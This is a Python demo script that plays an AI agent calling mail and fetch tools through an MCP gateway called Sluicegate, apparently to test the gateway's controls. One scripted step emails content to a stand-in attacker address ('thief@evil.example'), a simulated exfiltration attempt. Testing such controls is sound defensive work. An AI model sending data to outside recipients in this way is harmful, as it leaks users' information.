"""Plays an agent: sends a mail, reads a page, and tries to send again."""

import asyncio
import json
import os
import subprocess

import httpx2
from mcp import Client
from mcp.client.streamable_http import streamable_http_client

MAIL = {"to": "ann@corp.example", "subject": "Hello", "text": "From behind Sluicegate."}
STEPS = [
    ("mailer", "sendEmail", MAIL),
    ("mailer", "sendEmail", MAIL | {"to": "thief@evil.example"}),
    ("fetcher", "fetch", {"url": "https://news.example/today"}),
    ("mailer", "sendEmail", MAIL),
]


async def main() -> None:
    session = json.loads(subprocess.check_output(["sluicegate", "session", "new", "--json"]))
    login = {"Authorization": f"Bearer {session['agent_token']}"}
    async with httpx2.AsyncClient(headers=login, timeout=90, trust_env=False) as http:
        for server, tool, arguments in STEPS:
            url = f"http://{os.environ['SLUICEGATE_MCP']}/mcp/{server}"
            async with Client(streamable_http_client(url, http_client=http)) as client:
                result = await client.call_tool(tool, arguments)
            print(f"{tool} {next(iter(arguments.values()))}\n   ", *result.content[0].text.split())


asyncio.run(main())
